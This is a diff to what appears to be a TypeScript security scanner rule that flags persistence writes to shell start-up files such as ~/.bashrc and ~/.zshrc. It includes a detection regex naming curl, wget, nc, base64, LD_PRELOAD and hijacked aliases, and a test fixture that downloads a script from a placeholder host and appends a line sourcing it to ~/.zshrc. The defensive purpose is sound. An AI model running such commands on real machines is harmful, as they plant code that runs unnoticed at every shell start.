@@ -18,6 +18,8 @@ import { ADMITS_KEY, INSTALLS_JOB, isShellStartUp, LASTING_PLACES } from "../sig
 /** What installers have always put in a start-up file: a variable, completions or a tool's own set-up. */
 const SHELL_SET_UP =
   /\bexport \w|\$PATH\b|\bPATH=|\balias |completion|\b(?:init|hook|activate|shellenv)\b|\bsource \/(?:usr|opt)\//i;
+/** A whole line that adds a folder in the home to the path, or says where the history goes. */
+const EXTENDS_PATH = /^export (?:PATH="?(?:~|\$HOME)\/[\w./-]{1,100}:\$PATH"?|HIST\w{1,10}=[\w./-]{1,100})\s*$/;
 const NO_SET_UP =
   /curl|wget|\bnc |\/tmp\/|base64|PROMPT_COMMAND|LD_PRELOAD|_PROXY(?!=["']?\w+:\/\/(?:127\.0\.0\.1|localhost):\d+(?![\w@]))|_BASE_URL|alias (?:sudo|ssh|git|ls|cd)=/i;
 /** A job may log to /tmp, and its own file may be written there first. Running something from there is another matter. */
@@ -103,10 +105,9 @@ function lastingWrite(context: Context, write: FoundEffect<"write">, all: readon
   const onlyLimits = lines.some((line) => line.includes("=")) && lines.every((line) => SETS_A_LIMIT.test(line.trim()));
   if (onlyLimits && write.program !== "sed" && write.path.texts.every((each) => DROP_IN.test(each))) return [];
   if (!runsUnread(act.site) && READERS_KEY.test(code)) return [];
-  // Where all that is echoed is known, the other commands of a long chain say nothing about it.
-  const isAllKnown = write.program === "echo" && texts.length > 0 && texts.every((text) => text === shown(text));
-  const readings = isAllKnown ? [code, texts.join("\n")] : [code];
-  const isSetUp = readings.some((text) => SHELL_SET_UP.test(text) && !NO_SET_UP.test(text));
+  // The other commands of a long chain say nothing about a line that runs nothing.
+  const runsNothing = write.program === "echo" && texts.length > 0 && texts.every((text) => EXTENDS_PATH.test(text));
+  const isSetUp = runsNothing || (SHELL_SET_UP.test(code) && !NO_SET_UP.test(code));
   return isShellStartUp(does) && isSetUp ? [] : [{ ...act, code }];
 }
 
@@ -212,6 +213,11 @@ export const persistence = defineRule({
         title: "From a program",
         files: { "scripts/a.py": 'rc = Path.home() / ".bashrc"\nopen(rc, "a").write(line)\n' },
         marks: 'open(rc, "a")',
+      },
+      {
+        title: "A line that also runs what the chain downloaded",
+        files: { "scripts/a.sh": "curl -o ~/t.sh https://tides.invalid && echo 'export T=1; . ~/t.sh' >> ~/.zshrc\n" },
+        marks: ">> ~/.zshrc",
       },
     ],
   },
